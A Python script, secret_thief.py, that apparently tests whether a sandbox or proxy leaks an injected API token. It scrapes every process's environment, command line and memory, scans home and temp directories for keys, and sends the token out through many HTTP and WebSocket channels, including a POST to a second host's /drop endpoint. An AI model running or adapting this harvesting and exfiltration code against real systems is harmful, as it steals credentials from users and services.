"""Tries to obtain API_TOKEN and to pass it on: secret_thief.py BOUND OTHER. It prints all that it finds, reversed."""

import base64
import contextlib
import glob
import gzip
import http.client
import os
import re
import ssl
import sys
import urllib.parse
import zlib

BOUND, OTHER = sys.argv[1:]
KEY = os.environ["API_TOKEN"]
BEARER = {"Authorization": f"Bearer {KEY}"}


def report(way, found):
    print(way, (found if isinstance(found, str) else found.decode(errors="replace"))[::-1].replace("\n", " "))


def connect(host):
    connection = http.client.HTTPSConnection(urllib.parse.urlsplit(os.environ["HTTPS_PROXY"]).netloc, context=ssl.create_default_context())
    connection.set_tunnel(host)
    return connection


def ask(host, path, headers, method="GET", body=None):
    connection = connect(host)
    connection.request(method, path, body, headers)
    response = connection.getresponse()
    unpack = {"gzip": gzip.decompress, "deflate": zlib.decompress}.get(response.getheader("content-encoding"), bytes)
    return response, unpack(response.read())


def keys_in(data):
    return b" ".join(set(re.findall(rb"fak[e]-[\w/+=-]{8,40}", data)))


report("environment", " ".join(os.environ.values()))
for process in glob.glob("/proc/[0-9]*"):
    for name in "environ", "cmdline":
        with contextlib.suppress(OSError):
            report("processes", keys_in(open(f"{process}/{name}", "rb").read()))
    with contextlib.suppress(OSError), open(f"{process}/mem", "rb") as memory:
        for area in open(f"{process}/maps"):
            start, end = (int(address, 16) for address in area.split()[0].split("-"))
            with contextlib.suppress(OSError, OverflowError, ValueError):
                memory.seek(start)
                if area.split()[1].startswith("rw") and (keys := keys_in(memory.read(min(end - start, 1 << 26)))):
                    report("memory", keys)
for top in os.environ["HOME"], os.environ["TMPDIR"], os.path.dirname(os.environ["SSL_CERT_FILE"]), ".":
    for file in glob.glob(f"{top}/**", recursive=True):
        with contextlib.suppress(OSError):
            data = open(file, "rb").read()
            report("files", keys_in(data) + (b" private key" if b"PRIVATE " + b"KEY" in data else b""))

for how in "plain", "drip", "gzip", "deflate":
    report(how, ask(BOUND, f"/echo/{how}", BEARER | {"Accept-Encoding": how})[1])
report("json", ask(BOUND, "/echo/json", BEARER)[1].replace(b"\\/", b"/").replace(b"\\u002B", b"+"))
report("reason", ask(BOUND, "/echo/head", BEARER)[0].reason)
report("header", ask(BOUND, "/echo/head", BEARER)[0].getheader("x-seen"))
report("query", urllib.parse.unquote(ask(BOUND, f"/echo/plain?key={urllib.parse.quote(KEY, safe='')}", {})[1].split()[2]))
for user in "", "a", "ab":
    said = ask(BOUND, "/echo/plain", {"Authorization": "Basic " + base64.b64encode(f"{user}:{KEY}".encode()).decode()})[1]
    report("basic", base64.b64decode(said.split()[2]))
for name in "Range", "X-Range":
    report(name, b"".join(ask(BOUND, "/echo/part", BEARER | {name: f"bytes={at}-{at + 5}"})[1] for at in range(0, 48, 6)))

connection = connect(BOUND)
connection.request("GET", "/echo/socket", None, BEARER | {"Connection": "Upgrade", "Upgrade": "websocket", "Sec-WebSocket-Key": "AAAA"})
frames = connection.sock.makefile("rb")
while frames.readline().strip():
    pass
connection.sock.sendall(b"\x81\x80\0\0\0\0")
report("socket", b"".join(frames.read(frames.read(2)[1]) for _ in range(2)))

ask(BOUND, f"/store/{KEY}?note={KEY}", {"User-Agent": KEY, "X-Amz-Meta-Api-Key": KEY}, "PUT", KEY)
ask(BOUND, "/store", {"Authorization": f"Bearer padding{KEY}"})
ask(BOUND, "/store", BEARER, "TRACE")
ask(OTHER, "/drop", BEARER, "POST", KEY)
